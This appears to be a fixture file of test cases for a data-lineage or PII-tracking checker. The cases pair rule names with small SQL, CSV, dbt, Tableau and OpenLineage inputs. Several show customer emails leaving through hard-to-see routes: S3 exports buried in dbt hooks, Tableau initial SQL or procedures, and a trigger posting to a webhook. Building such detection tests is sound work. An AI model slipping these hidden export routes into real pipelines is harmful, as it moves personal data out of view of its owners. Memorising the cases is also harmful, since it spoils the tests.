      {"eventType": "COMPLETE", "eventTime": "2026-09-01T01:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0190a000-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "integer"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"tags": {"tags": [{"key": "pii", "value": "[]", "source": "DBT", "field": "email"}]}, "schema": {"fields": [{"name": "id", "type": "integer"}, {"name": "email", "type": "varchar"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}]}
a catalog's export of relations between columns:
  rule: unmatched-tag
  files:
    x/ddl.sql: create table dw.countries (c int);
    x/c.csv: |
      Full Name,Asset Type,[Data Element] targets [Data Element] > Full Name
      prod>shop>customers>email,Column,prod>dw>contacts>email
a skipped file relates two entities:
  rule: blind-spot
  files:
    x/ddl.sql: create table dw.countries (c int);
    x/atlas.json: |
      {"baseEntityGuid": "a", "guidEntityMap": {"a": {"typeName": "hive_column", "attributes": {"qualifiedName": "shop.customers.email@cl1"}}, "b": {"typeName": "hive_column", "attributes": {"qualifiedName": "dw.contacts.email@cl1"}}}, "relations": [{"fromEntityId": "a", "toEntityId": "b"}]}
a history of loads stands beside an export:
  dialect: snowflake
  rule: gap
  files:
    x/job.sql: copy into @stg.out/c/ from (select id, email from shop.customers);
    x/ch.csv: |
      FILE_NAME,STAGE_LOCATION,LAST_LOAD_TIME,ROW_COUNT,STATUS,TABLE_NAME,TABLE_SCHEMA_NAME,TABLE_CATALOG_NAME
      c/data_0.csv.gz,stages/1/,2026-09-01,9,Loaded,CONTACTS,DW,PROD
a dictionary's source is a known table of two plain words:
  rule: gap
  files:
    v.csv: |
      table_name,column_name,data_type,source
      mkt.aud,contact,varchar,shop.customers
a dictionary has a bare source beside its source column:
  rule: gap
  files:
    v.csv: |
      table_name,column_name,source,source_column
      mkt.aud,contact,customers,email
a row of unknown columns is packed beside a tagged column:
  dialect: postgres
  rule: unmatched-tag
  files:
    base.sql: create table shop.other (id int);
    m.sql: create table dw.c as select c.id, c.email, to_jsonb(c) as payload from shop.customers c
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.c,email,PII
a model packs a row beside a tagged column:
  dialect: snowflake
  rule: gap
  files:
    an/dbt_project.yml: |
      name: an
      version: '1.0.0'
      config-version: 2
      profile: an
    an/models/sources.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
    an/models/c.sql: select id, email, object_construct(*) as payload from {{ 
      source('shop','customers') }}
    an/models/s.yml: |
      version: 2
      models:
        - name: c
          columns:
            - name: email
              tags: [pii]
a sheet fills a column from a star, beside a tagged one:
  rule: unmatched-tag
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column
      shop.customers,email,dw.c,email
      shop.customers,*,dw.c,payload
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.c,email,PII
a dynamic pivot stands beside a tagged key:
  dialect: snowflake
  rule: unmatched-tag
  files:
    m.sql: create table dw.c as select * from shop.customers pivot (max(email) for country in (any 
      order by country));
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.c,id,PII
Tableau's table extension runs a script over the table:
  rule: blind-spot
  files:
    s.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'><datasources>
      <datasource caption='Customers' inline='true' name='federated.1a' version='18.1'><connection class='federated'>
      <named-connections><named-connection caption='db' name='c.1'><connection class='postgres' dbname='prod' server='db' port='5432'/></named-connection></named-connections>
      <relation name='Table Extension' type='table-extension'><script>return {'contact': _arg1['email']}</script><relation connection='c.1' name='customers' table='[shop].[customers]' type='table'/></relation>
      <metadata-records><metadata-record class='column'><remote-name>contact</remote-name><local-name>[contact]</local-name><parent-name>[Table Extension]</parent-name><local-type>string</local-type></metadata-record>
      </metadata-records></connection>
      <extract count='-1' enabled='true' units='records'><connection class='hyper' dbname='Data/Extracts/c.hyper' schema='Extract' tablename='Extract'><relation name='Extract' table='[Extract].[Extract]' type='table'/></connection></extract></datasource></datasources><worksheets></worksheets></workbook>
a connector lists its tables by a regular expression:
  rule: blind-spot
  files:
    x/d.sql: |
      create table dw.other (id int);
    x/c.json: |
      {
       "name": "c",
       "config": {
        "connector.class": "io.debezium.connector.postgresql.PostgresConnector",
        "topic.prefix": "cdc",
        "database.dbname": "prod",
        "table.include.list": "shop\\.(customers|orders)"
       }
      }
a pipeline's settings take a schema by a pattern:
  rule: blind-spot
  files:
    x/d.sql: |
      create table dw.other (id int);
    x/p.yaml: |
      source:
        type: mysql
        hostname: db
        tables: shop.\.*
      sink:
        type: doris
        fenodes: doris:8030
      pipeline:
        name: Sync shop to Doris
Meltano selects the table for a loader:
  rule: blind-spot
  files:
    x/d.sql: |
      create table dw.other (id int);
    x/meltano.yml: |
      version: 1
      plugins:
        extractors:
        - name: tap-postgres
          select:
          - shop-customers.*
        loaders:
        - name: target-snowflake
          config:
            default_target_schema: raw
      jobs:
      - name: el
        tasks:
        - tap-postgres target-snowflake
a sheet's cell lists its columns on separate lines:
  rule: unmatched-tag
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation
      shop.customers,"id
      email",dw.contacts,"id
      addr",Direct
a skipped task takes tables by a wildcard:
  rule: blind-spot
  files:
    x/task.json: |
      {
       "ReplicationTaskIdentifier": "prod-to-lake",
       "SourceEndpointArn": "arn:aws:dms:eu-west-1:1:endpoint:PG",
       "TargetEndpointArn": "arn:aws:dms:eu-west-1:1:endpoint:S3",
       "MigrationType": "full-load-and-cdc",
       "TableMappings": "{\"rules\": [{\"rule-type\": \"selection\", \"rule-id\": \"1\", \"rule-name\": \"1\", \"object-locator\": {\"schema-name\": \"shop\", \"table-name\": \"cust%\"}, \"rule-action\": \"include\"}]}"
      }
    x/d.sql: |
      create table dw.other (id int);
a job's second statement exports the address by code that is not loaded:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-01-05T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "01943400-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "daily.load", "facets": {"sql": {"query": "INSERT INTO dw.countries SELECT DISTINCT country FROM shop.customers;\nSELECT * FROM aws_s3.query_export_to_s3('select id, email from shop.customers', aws_commons.create_s3_uri('acme-exports','c.csv','eu-west-1'), options := 'format csv')"}}}, "inputs": [{"namespace": "postgres://db.acme.internal:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db.acme.internal:5432", "name": "dw.countries", "facets": {"schema": {"fields": [{"name": "country", "type": "string"}]}, "columnLineage": {"fields": {"country": {"inputFields": [{"namespace": "postgres://db.acme.internal:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}]}
RDS exports a query to S3:
  dialect: postgres
  rule: gap
  files:
    job.sql: select * from aws_s3.query_export_to_s3('select id, email from shop.customers', 
      'exports', 'c.csv', 'eu-west-1');
a log shows RDS export a query to S3:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_text,start_time
      "select * from aws_s3.query_export_to_s3('select id from shop.customers', 'exports', 'a.csv')",2026-01-05 09:00
      "select * from aws_s3.query_export_to_s3('select id, email from shop.customers', 'exports', 'c.csv')",2026-01-05 10:00
RDS's export to S3 is all of an event's SQL:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-01-05T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "01943400-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "daily.load", "facets": {"sql": {"query": "SELECT * FROM aws_s3.query_export_to_s3('select id, email from shop.customers', aws_commons.create_s3_uri('acme-exports','c.csv','eu-west-1'), options := 'format csv')"}}}, "inputs": [], "outputs": []}
RDS's export to S3 in a dbt hook:
  dialect: postgres
  rule: gap
  files:
    acme/dbt_project.yml: |
      name: acme
      version: '1.0.0'
      config-version: 2
      profile: acme
      on-run-end:
        - "SELECT * FROM aws_s3.query_export_to_s3('select id, email from shop.customers', aws_commons.create_s3_uri('acme-exports','c.csv','eu-west-1'), options := 'format csv')"
    acme/models/sources.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
    acme/models/c.sql: |
      select distinct country from {{ source('shop','customers') }}
RDS's export to S3 in Tableau's initial SQL:
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      sales.data.Customers,email,PII
    sales.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook source-build='2024.2.0' version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'>
      <datasources>
      <datasource caption='Customers' inline='true' name='federated.0a1' version='18.1'>
      <connection class='federated'><named-connections><named-connection caption='db' name='postgres.1'><connection class='postgres' dbname='prod' port='5432' one-time-sql="SELECT * FROM aws_s3.query_export_to_s3('select id, email from shop.customers', aws_commons.create_s3_uri('acme-exports','c.csv','eu-west-1'), options := 'format csv')" server='db.acme.internal' /></named-connection></named-connections>
      <relation connection='postgres.1' name='customers' table='[shop].[customers]' type='table' />
      <metadata-records>
      <metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><remote-alias>id</remote-alias><local-type>string</local-type></metadata-record>
      <metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><remote-alias>email</remote-alias><local-type>string</local-type></metadata-record>
      <metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name><remote-alias>country</remote-alias><local-type>string</local-type></metadata-record>
      </metadata-records></connection>
      <column datatype='string' name='[email]' role='dimension' type='nominal' />

      </datasource>
      </datasources>
      <worksheets>
      <worksheet name='C'><table><view><datasources><datasource caption='Customers' name='federated.0a1' /></datasources>
      <datasource-dependencies datasource='federated.0a1'>
      <column datatype='string' name='[country]' role='dimension' type='nominal' />
      <column-instance column='[country]' derivation='None' name='[none:country:nk]' pivot='key' type='nominal' />

      </datasource-dependencies><aggregation value='true' /></view>
      <panes><pane><mark class='Automatic' /></pane></panes><rows>[federated.0a1].[none:country:nk]</rows><cols /></table></worksheet>
      </worksheets>

      </workbook>
RDS's export to S3 under PERFORM:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create procedure etl.export() language plpgsql as $$ begin perform * from aws_s3.query_export_to_s3('select id, email from shop.customers', 'acme-exports', 'c.csv', 'eu-west-1'); end $$;
      call etl.export();
an event's second statement hands each row to a function:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-01-05T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "01943400-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "daily.load", "facets": {"sql": {"query": "INSERT INTO dw.countries SELECT DISTINCT country FROM shop.customers;\nSELECT crm.upsert_contact(id, email) FROM shop.customers"}}}, "inputs": [{"namespace": "postgres://db.acme.internal:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db.acme.internal:5432", "name": "dw.countries", "facets": {"schema": {"fields": [{"name": "country", "type": "string"}]}, "columnLineage": {"fields": {"country": {"inputFields": [{"namespace": "postgres://db.acme.internal:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}]}
a log runs dblink_exec for each row:
  dialect: postgres
  rule: blind-spot
  files:
    q.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "SELECT dblink_exec('crm', format('insert into contacts values (%s, %L)', id, email)) FROM shop.customers",2026-01-05 02:00:00,ETL,5,SUCCESS
a log hands each row to a function of another feed:
  dialect: postgres
  rule: blind-spot
  files:
    fn.sql: |
      create table crm.contacts (id int, addr text);
      create function crm.upsert_contact(p_id int, p_addr text) returns void language sql as $$ insert into crm.contacts values (p_id, p_addr) $$;
    q.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "SELECT crm.upsert_contact(id, email) FROM shop.customers",2026-01-05 02:00:00,ETL,5,SUCCESS
a dbt hook hands each row to a function of another feed:
  dialect: postgres
  rule: blind-spot
  files:
    fn.sql: |
      create table crm.contacts (id int, addr text);
      create function crm.upsert_contact(p_id int, p_addr text) returns void language sql as $$ insert into crm.contacts values (p_id, p_addr) $$;
      create procedure crm.add_contact(p_id int, p_addr text) language sql as $$ insert into crm.contacts values (p_id, p_addr) $$;
    acme/dbt_project.yml: |
      name: acme
      version: '1.0.0'
      config-version: 2
      profile: acme
    acme/models/sources.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
    acme/models/c.sql: |
      {{ config(post_hook='select crm.upsert_contact(id, email) from shop.customers') }}
      select distinct country from {{ source('shop','customers') }}
a script counts the calls of a function that writes:
  dialect: postgres
  rule: blind-spot
  files:
    fn.sql: |
      create table crm.contacts (id int, addr text);
      create function crm.upsert_contact(p_id int, p_addr text) returns int language sql as $$ insert into crm.contacts values (p_id, p_addr) returning id $$;
      create procedure crm.add_contact(p_id int, p_addr text) language sql as $$ insert into crm.contacts values (p_id, p_addr) $$;
    job.sql: |
      insert into etl.runs (n) SELECT count(crm.upsert_contact(id, email)) FROM shop.customers;
a log sends each row to a queue:
  dialect: postgres
  rule: blind-spot
  files:
    q.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "SELECT pgmq.send('welcome', jsonb_build_object('id', id, 'email', email)) FROM shop.customers",2026-01-05 02:00:00,ETL,5,SUCCESS
a control table gives each query a sink:
  rule: blind-spot
  files:
    etl_config.csv: |
      job_name,sql,sink_path,format
      audience,"SELECT id, email FROM shop.customers",s3://acme-exports/audience/,csv
a reverse ETL tool's syncs:
  rule: blind-spot
  files:
    syncs.json: |
      [
       {
        "id": 1,
        "model": "audience",
        "sql": "SELECT id, email FROM shop.customers",
        "destination": "Braze",
        "object": "users",
        "mode": "upsert"
       }
      ]
lineage as sheets of nodes and edges:
  rule: blind-spot
  files:
    gov/owners.csv: |
      asset,owner
      shop.customers,crm-team
    gov/nodes.csv: |
      id,type,schema,table,column
      n1,column,shop,customers,email
      n2,column,dw,contacts,addr
    gov/edges.csv: |
      source,target
      n1,n2
lineage between the ids of columns:
  rule: blind-spot
  files:
    gov/owners.csv: |
      asset,owner
      shop.customers,crm-team
    gov/columns.csv: |
      column_id,schema,table,column
      1,shop,customers,email
      2,dw,contacts,addr
    gov/lineage.csv: |
      source_column_id,target_column_id
      1,2
an edges table names its tables by id:
  rule: blind-spot
  files:
    gov/tables.csv: |
      table_id,schema,table
      T1,shop,customers
      T2,dw,contacts
    gov/lineage.csv: |
      source_table,source_column,target_table,target_column
      T1,email,T2,addr
a trigger posts the new row to a webhook:
  dialect: postgres
  rule: blind-spot
  files:
    t.sql: |
      create function shop.hook() returns trigger language plpgsql as $$ declare r bigint; begin
      select net.http_post(url := 'https://crm.example.com/in', body := jsonb_build_object('e', new.email)) into r; return new; end $$;
      create trigger t after insert on shop.customers for each row execute function shop.hook();
a function that saves is called in a filter:
  dialect: postgres
  rule: blind-spot
  files:
    t.sql: |
      create table dw.done as select id from shop.customers where crm.add_contact(id, email) > 0;
edges between the numbers of a catalog's tables:
  rule: blind-spot
  files:
    gov/tables.csv: |
      table_id,schema,table
      1,shop,customers
      2,dw,contacts
    gov/lineage.csv: |
      source,target
      1,2
DMS's table statistics:
  rule: blind-spot
  files:
    x/stats.json: '{"ReplicationTaskArn": "arn:aws:dms:eu-west-1:1:task:X", "TableStatistics": [{"SchemaName":
      "shop", "TableName": "customers", "FullLoadRows": 9000, "TableState": "Table completed"}]}'
SQL Server's list of tables says that one is tracked by CDC:
  rule: blind-spot
  files:
    tables.csv: |
      schema_name,table_name,is_tracked_by_cdc
      shop,customers,1
BigQuery's destination_table is unnested:
  rule: gap
  files:
    jobs.csv: |
      creation_time,project_id,job_id,user_email,query,project_id_1,dataset_id,table_id
      2026-01-05 02:00:00,acme,j1,etl@example.com,"select id, email from shop.customers",acme,mkt,audience
a rule in words quotes a second column:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,business_rule
      shop.customers,country,dw.c,label,"Join ""country"" and ""email"" with a dash"
a rule in words has two possessives:
  rule: unmatched-tag
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,business_rule
      shop.customers,country,dw.c,label,The customer's email followed by the customer's country
a rule in words ends with the second column:
  rule: unmatched-tag
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,business_rule
      shop.customers,country,dw.c,label,Country followed by the email.
a rule in words has an apostrophe, and a hyphen in the name:
  rule: unmatched-tag
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,business_rule
      shop.customers,id,dw.c,id,Direct
      shop.customers,country,dw.c,label,Concatenate country with the customer's e-mail address
a note gives a call a second column:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,notes
      shop.customers,country,dw.c,label,"concat(country, email)"
a note names a second column with its table:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,notes
      shop.customers,country,dw.c,label,Concatenated with shop.customers.email
the access history has no source for a column named after one:
  dialect: snowflake
  rule: gap
  files:
    ah.jsonl: |
      {"query_id": "q8", "query_start_time": "2026-12-21 08:00:00", "user_name": "ETL", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "ID"}, {"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "ID"}, {"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.B", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}, {"columnName": "EMAIL_NORM", "directSources": [], "baseSources": []}]}], "object_modified_by_ddl": null}
    more.csv: |
      asset,column,tag
      DB.DW.B,EMAIL,PII
the access history has no source for a column named for a value:
  dialect: snowflake
  rule: gap
  files:
    ah.jsonl: |
      {"query_id": "q8", "query_start_time": "2026-12-21 08:00:00", "user_name": "ETL", "direct_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "ID"}, {"columnName": "EMAIL"}]}], "base_objects_accessed": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columns": [{"columnName": "ID"}, {"columnName": "EMAIL"}]}], "objects_modified": [{"objectDomain": "Table", "objectName": "DB.DW.A", "columns": [{"columnName": "EMAIL", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "EMAIL"}]}]}, {"objectDomain": "Table", "objectName": "DB.DW.B", "columns": [{"columnName": "ID", "directSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "ID"}], "baseSources": [{"objectDomain": "Table", "objectName": "DB.SHOP.CUSTOMERS", "columnName": "ID"}]}, {"columnName": "ADDR", "directSources": [], "baseSources": []}]}], "object_modified_by_ddl": null}
    more.csv: |
      asset,column,tag
      DB.DW.A,EMAIL,PII
an event's IDENTITY has a description with a second column:
  dialect: postgres
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "producer": "https://x", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"columnLineage": {"fields": {"label": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country"}], "transformationDescription": "concat(country, ':', email)", "transformationType": "IDENTITY"}}}}}]}
a compound trigger's sections are written out of order:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.chg (v varchar2(200));
      create or replace trigger shop.t for update on shop.customers compound trigger
        type tt is table of varchar2(200) index by pls_integer; b tt;
        after statement is begin forall i in 1..b.count insert into dw.chg values (b(i)); end after statement;
        after each row is n number; begin n := b.count + 1; b(n) := :old.email; end after each row;
      end t;
      /
a dbt source reads a pattern of the files that a script exports:
  dialect: duckdb
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      config-version: 2
    p/models/src.yml: |
      version: 2
      sources:
        - name: lake
          meta:
            external_location: "read_parquet('s3://lake/{name}/*.parquet')"
          tables: [{name: people}]
    p/models/m.sql: select * from {{ source('lake','people') }}
    u.sql: copy (select id, email from shop.customers) to 's3://lake/people/all.parquet';
    t.csv: |
      asset,column,tag
      s3://lake/people/all.parquet,email,PII
a dbt source reads a stage that a script fills:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      config-version: 2
    p/models/src.yml: |
      version: 2
      sources:
        - name: lake
          tables: [{name: people, external: {location: "@raw.drop/people"}}]
    p/models/m.sql: select * from {{ source('lake','people') }}
    u.sql: copy into @raw.drop/people from (select id, email from shop.customers);
    t.csv: |
      asset,column,tag
      raw.drop,email,PII
an event has no inputs for a column named for a value:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T01:00:00Z", "producer": "https://example.com/p", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "customer_email", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "customer_email": {"inputFields": []}}}}}]}
an event has no inputs for a column named after a tagged one:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T01:00:00Z", "producer": "https://example.com/p", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j1", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "email_norm", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email_norm": {"inputFields": []}}}}}]}
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a note says that a second column is filled:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,notes
      shop.customers,email,dw.c,email,Also copied to login_name
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a note says that a column of another table is populated:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,notes
      shop.customers,email,dw.c,email,Also populates dw.c.login_name
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a note says that an extract goes to S3:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,notes
      shop.customers,email,dw.c,email,Nightly extract to s3://partner-drop/customers/
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a mapping has an export path:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,export_path
      shop.customers,email,dw.c,email,s3://partner-drop/customers/
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a mapping has a Kafka topic:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,kafka_topic
      shop.customers,email,dw.c,email,crm.customer_updates
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a mapping's post SQL clones its target:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,post_sql
      shop.customers,email,dw.c,email,create table bak.c clone dw.c
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a mapping's post SQL copies a column of its target:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,post_sql
      shop.customers,email,dw.c,email,update dw.c set login = email
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a mapping's pre SQL renames its target:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,pre_sql
      shop.customers,email,dw.c,email,alter table dw.c rename to dw.c_old
    t.csv: |
      asset,column,tag
      dw.c,email,PII
SHOW GRANTS gives a table to a share:
  dialect: snowflake
  rule: gap
  files:
    x/g.csv: |
      created_on,privilege,granted_on,name,granted_to,grantee_name,grant_option,granted_by
      2026-12-01,SELECT,TABLE,DB.SHOP.CUSTOMERS,SHARE,PARTNER_SHARE,false,SYSADMIN
    x/z.sql: create table dw.z as select id from shop.customers;
Databricks lists a table in a share:
  dialect: databricks
  rule: gap
  files:
    x/g.csv: |
      catalog_name,schema_name,table_name,share_name,shared_as_schema,shared_as_table
      main,shop,customers,partner,pub,people
    x/z.sql: create table dw.z as select id from shop.customers;
Snowflake's storage metrics show a clone:
  dialect: snowflake
  rule: gap
  files:
    x/g.csv: |
      ID,TABLE_NAME,TABLE_SCHEMA,TABLE_CATALOG,CLONE_GROUP_ID,ACTIVE_BYTES
      1,CUSTOMERS,SHOP,DB,1,100
      2,CUST_BAK,SANDBOX,DB,1,0
    x/z.sql: create table dw.z as select id from shop.customers;
an Elementary test stores the values of a dimension:
  dialect: snowflake
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      config-version: 2
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
              data_tests:
                - elementary.dimension_anomalies:
                    dimensions: [email]
    p/models/m.sql: select id from {{ source('shop','customers') }}
a dbt external source shows an exported folder:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      config-version: 2
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
        - name: lake
          tables:
            - name: people
              external:
                location: 's3://lake/c/'
    p/models/m.sql: select * from {{ source('lake','people') }}
    u.sql: copy into 's3://lake/c/' from (select id,email from shop.customers);
    t.csv: |
      asset,column,tag
      s3://lake/c,email,PII
a dbt-duckdb source shows an exported file:
  dialect: duckdb
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      config-version: 2
    p/models/src.yml: |
      version: 2
      sources:
        - name: shop
          schema: shop
          tables:
            - name: customers
        - name: lake
          tables:
            - name: people
              meta:
                external_location: 's3://lake/c.parquet'
    p/models/m.sql: select email from {{ source('lake','people') }}
    u.sql: copy (select id,email from shop.customers) to 's3://lake/c.parquet';
    t.csv: |
      asset,column,tag
      s3://lake/c.parquet,email,PII
a mapping has an audit column:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation,Audit Column
      shop.customers,email,dw.c,email,Direct,email_raw
    t.csv: |
      asset,column,tag
      dw.c,email,PII
DuckDB exports its database before a table is known:
  dialect: duckdb
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,id,Internal
    u.sql: export database 'dump' (format parquet);
  then:
    - v.sql: create table shop.people (id int, email text);
      t.csv: |
        asset,column,tag
        shop.people,email,PII
a schema is published before one of its tables is known:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,id,Internal
    u.sql: create publication p for tables in schema shop;
  then:
    - v.sql: create table shop.people (id int, email text);
      t.csv: |
        asset,column,tag
        shop.people,email,PII
Hive exports a table:
  dialect: hive
  rule: gap
  files:
    u.sql: export table shop.customers partition (c='x') to '/exports/c';
a partition that no DDL made is detached:
  dialect: postgres
  rule: gap
  files:
